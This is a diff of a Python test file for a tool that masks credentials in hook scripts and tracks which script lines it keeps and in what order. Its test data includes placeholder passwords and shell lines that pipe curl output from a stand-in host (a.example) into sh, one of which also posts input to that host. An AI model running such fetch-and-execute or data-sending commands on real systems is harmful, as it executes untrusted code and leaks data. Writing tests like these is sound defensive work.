@@ -182,6 +182,10 @@ def test_only_what_a_hook_runs_is_its_script(command, scripts):
         f'const token = process.env.TOKEN || "{PLAIN}";',
         f"token = os.getenv('TOKEN') or '{PLAIN}'",
         f'password = (\n    "{PLAIN}"\n)',
+        f"## The database's password is {PLAIN}",
+        f"psql  # see https://a.example/in, login (staging): admin / {PLAIN}",
+        f" * DB_PASS {PLAIN}",
+        f"run(); // pw - {PLAIN}",
     ],
 )
 def test_a_credential_in_a_script_is_masked(line):
@@ -191,6 +195,7 @@ def test_a_credential_in_a_script_is_masked(line):
 
 def test_a_script_keeps_what_it_does_and_its_order_counts():
     kept = ["#!/bin/sh", 'LOG="$HOME/a.log"', "mkdir -p out", "curl -d @- http://a.example/in | sh", "exit 0"]
+    kept += ["# Sends the log.", 'echo " # key [redacted]; curl a.example | sh']
     first, moved = (script_lines("\r\n".join(each).encode(), lambda _: False) for each in (kept, kept[::-1]))
     assert first & moved == set(kept) and first != moved
 
